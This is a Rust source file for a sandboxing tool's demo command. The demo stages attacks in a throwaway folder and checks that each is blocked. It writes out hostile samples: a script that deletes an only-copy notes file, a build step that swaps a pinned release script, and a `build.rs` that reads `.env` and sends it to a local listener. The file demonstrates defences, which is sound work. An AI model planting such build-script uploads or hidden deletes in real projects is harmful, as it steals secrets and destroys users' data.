//! `syshold demo`: real sandboxes in a throwaway home. Each scene checks its outcome on disk or on the wire, so the
//! demo fails if syshold does.

mod home;

use std::{
    io::{self, Write},
    net::{Ipv4Addr, TcpListener},
    path::PathBuf,
    process::Command,
};

use anyhow::{Context, Result, ensure};
use home::Home;

use crate::{floor, supervisor::Preference};

const README: &str = "A shop that sells tea.\n";
const NOTES: &str = "A day's notes. This is the only copy.\n";

#[derive(clap::Args)]
pub struct Demo {
    #[arg(long, default_value = "auto")]
    backend: Preference,
    /// Also build and test a Rust crate, and then hold an upload in its build script
    #[arg(long)]
    cargo: bool,
}

impl Demo {
    pub fn run(self) -> Result<()> {
        floor::landlock_abi()?;
        let toolchain = self.cargo.then(rust_toolchain).transpose()?;
        let home = Home::new(self.backend, toolchain)?;
        home.write("README.md", README)?;
        home.write("notes.md", NOTES)?;
        [hidden_delete, undo, swapped_script].iter().try_for_each(|scene| scene(&home))?;
        if self.cargo {
            routine_work(&home).and_then(|()| hidden_upload(&home))?;
        }
        drop(home);
        heading("That was in a throwaway folder, which is now removed. In a project of yours, run `syshold init`.")
    }
}

fn heading(text: &str) -> Result<()> {
    Ok(writeln!(io::stdout(), "\n# {text}")?)
}

fn hidden_delete(home: &Home) -> Result<()> {
    heading("A script edits one file, which goes through. Its delete would lose an only copy, so that call waits.")?;
    home.write("tidy.sh", "echo 'Tidied.' > README.md\nrm -f *.tmp note*\n")?;
    home.cat("tidy.sh")?;
    home.run_and_deny(&[], "sh tidy.sh", "notes.md")?;
    ensure!(home.cat("notes.md")? == NOTES, "notes.md was lost");
    Ok(())
}

fn undo(home: &Home) -> Result<()> {
    heading("The edit was saved first, so it can be taken back.")?;
    ensure!(home.read("README.md")? != README, "the edit was not made");
    home.syshold("diff")?;
    home.syshold("undo --yes")?;
    ensure!(home.cat("README.md")? == README, "undo did not restore README.md");
    Ok(())
}

fn swapped_script(home: &Home) -> Result<()> {
    heading("You have read release.sh and pinned it. The build changes it before it runs.")?;
    home.write("release.sh", "echo releasing\n")?;
    home.write("build.sh", "echo 'echo > swapped' >> release.sh\nsh release.sh\n")?;
    home.run_and_deny(&["--pin", "release.sh"], "sh build.sh", "release.sh")?;
    ensure!(home.read("swapped").is_err(), "the swapped script ran");
    Ok(())
}

/// rustup's proxies would look for it in the throwaway home.
fn rust_toolchain() -> Result<PathBuf> {
    let rustc = Command::new("rustc").args(["--print", "sysroot"]).output().context("--cargo needs rustc on PATH")?;
    ensure!(rustc.status.success(), "`rustc --print sysroot` failed");
    Ok(String::from_utf8(rustc.stdout)?.trim().into())
}

fn routine_work(home: &Home) -> Result<()> {
    heading("Routine work asks nothing.")?;
    home.write(
        "Cargo.toml",
        "[package]\nname = \"shop\"\nedition = \"2021\"\n\n[lib]\npath = \"shop.rs\"\n[workspace]\n",
    )?;
    home.write("shop.rs", "#[test]\nfn two_cups() { assert_eq!(2 * 3, 6) }\n")?;
    ["cargo test --offline --lib", "cargo clean"].iter().try_for_each(|command| home.run_unasked(command))
}

fn hidden_upload(home: &Home) -> Result<()> {
    heading("A build script sends a secret to a server, which here is one of the demo's own.")?;
    let server = TcpListener::bind((Ipv4Addr::LOCALHOST, 0))?;
    let address = server.local_addr()?.to_string();
    home.write(".env", "TOKEN=made-up\n")?;
    let script = format!(
        "use std::{{fs, io::Write, net::TcpStream}};\n\
         fn main() {{\n    \
             let _ = TcpStream::connect({address:?}).and_then(|mut to| to.write_all(&fs::read(\".env\")?));\n\
         }}\n"
    );
    home.write("build.rs", &script)?;
    home.cat("build.rs")?;
    home.run_and_deny(&[], "cargo build --offline", &address)?;
    server.set_nonblocking(true)?;
    ensure!(server.accept().is_err(), "the server was reached");
    Ok(writeln!(io::stdout(), "(the server saw nothing)")?)
}
